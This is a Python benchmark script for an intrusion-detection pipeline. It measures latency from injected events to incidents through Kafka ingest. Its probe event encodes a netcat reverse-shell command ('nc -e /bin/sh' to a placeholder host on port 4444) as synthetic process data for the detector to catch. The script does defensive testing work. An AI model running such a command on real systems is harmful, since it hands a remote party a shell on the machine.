"""Usage: python -m bench.fleet.incidents [--hosts 5] [--rate 200] [--seconds 60] [--sqlite]

Measures the time from a live event to its incident, through Kafka and `backtrail ingest`. Other hosts replay the demo's
intrusion all the while, so the rules match far more often than they would on a real fleet.
"""

import argparse
import os
import subprocess
import sys
import threading
import time
from contextlib import ExitStack
from pathlib import Path
from statistics import median, quantiles
from tempfile import TemporaryDirectory

from backtrail_detect.incidents.incident import load_incidents
from backtrail_graph.model.types import SECOND, Facts
from backtrail_graph.store import Store
from backtrail_graph.stores import open_store
from backtrail_ingest.kafka.settings import KafkaSettings
from backtrail_ingest.kafka.topics import EVENTS, create_topics, send
from backtrail_ingest.stream.events import Batch, Description, Envelope, Object, ObjectKind
from backtrail_ingest.stream.frames import encode_frame
from bench.fleet.hosts import ReplayedHost
from bench.fleet.tapes import CUT, DEMO, EvenTape, Tape
from tools.services.kafka import Kafka
from tools.services.neo4j import Neo4j

_WARM_UP = 20  # seconds


def _probe(host: bytes, at: int) -> bytes:
    """Returns a frame in which a host starts a reverse shell."""
    facts = Facts(exe=b"/usr/bin/nc", argv=[b"nc", b"-e", b"/bin/sh", b"peer.example", b"4444"])
    envelope = Envelope(host, host, host, 0, at, at + CUT, b"probe")
    return encode_frame(Batch(envelope, [Object(ObjectKind.PROCESS, b"1", pid=100)], [Description(0, 0, facts)]))


def _produce(kafka: KafkaSettings, hosts: list[ReplayedHost], seconds: int, happened: dict[str, int]) -> None:
    """Sends each frame when a collector would cut it. A probe's event is at the very start of its frame."""
    producer = kafka.producer()
    for seq in range((_WARM_UP + seconds) * SECOND // CUT):
        at, probe = hosts[0].start + seq * CUT, os.urandom(16)
        frames = [(host.id, host.frame(seq)) for host in hosts] + [(probe, _probe(probe, at))]
        time.sleep(max(at + CUT - time.time_ns(), 0) / SECOND)
        if seq * CUT >= _WARM_UP * SECOND:
            happened[probe.hex()] = at
        send(kafka, producer, EVENTS, ((key, frame, {}) for key, frame in frames))


def delays(kafka: KafkaSettings, store: Store, tape: Tape, count: int, seconds: int) -> list[float]:
    start, happened, seen = time.time_ns(), dict[str, int](), dict[str, int]()
    hosts = [ReplayedHost(number, tape, start) for number in range(count)]
    producing = threading.Thread(target=_produce, args=(kafka, hosts, seconds, happened))
    producing.start()
    while producing.is_alive() or happened.keys() - seen.keys():
        listed = [host for incident in load_incidents(store) for host in incident.hosts]
        seen = dict.fromkeys(listed, time.time_ns()) | seen
        time.sleep(0.25)
    return [(seen[host] - at) / SECOND for host, at in happened.items()]


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("--hosts", type=int, default=5)
    parser.add_argument("--rate", type=int, default=200, help="each host's events in a second")
    parser.add_argument("--seconds", type=int, default=60)
    parser.add_argument("--sqlite", action="store_true")
    given = parser.parse_args()
    with ExitStack() as stack:
        folder = Path(stack.enter_context(TemporaryDirectory())).resolve()
        broker = stack.enter_context(Kafka(folder / "kafka"))
        url = None if given.sqlite else stack.enter_context(Neo4j(folder / "neo4j")).url
        store = stack.enter_context(open_store(folder, url))
        create_topics(kafka := KafkaSettings(broker.address))
        command = [sys.executable, "-m", "backtrail_cli", "ingest", "--kafka", broker.address, "--data", str(folder)]
        stack.callback(stack.enter_context(subprocess.Popen([*command, *(["--neo4j", url] if url else [])])).terminate)
        found = delays(kafka, store, EvenTape(DEMO, given.rate), given.hosts, given.seconds)
    print(f"{len(found)} events: median {median(found):.1f} s, 95th percentile {quantiles(found, n=20)[-1]:.1f} s")


if __name__ == "__main__":
    main()
